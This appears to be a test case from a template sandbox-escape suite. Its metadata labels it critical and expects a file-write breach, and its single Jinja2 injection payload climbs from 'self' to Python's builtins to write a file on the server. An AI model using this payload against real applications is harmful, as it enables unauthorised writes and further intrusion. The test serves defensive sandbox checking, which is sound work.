# ---
# title: Write a file through the template's reference to itself
# class: sandbox-escape
# severity: critical
# language: text
# needs:
#   expression: '{{ {code} }}'
#   modules: [jinja2]
# expect:
#   jinja2: {chain: ["preamble:target.refused"], end: escaped, breaches: [write]}
# ---
{{ self.__init__.__globals__.__builtins__.open("/opt/app-root/planted", "w").write("x") }}
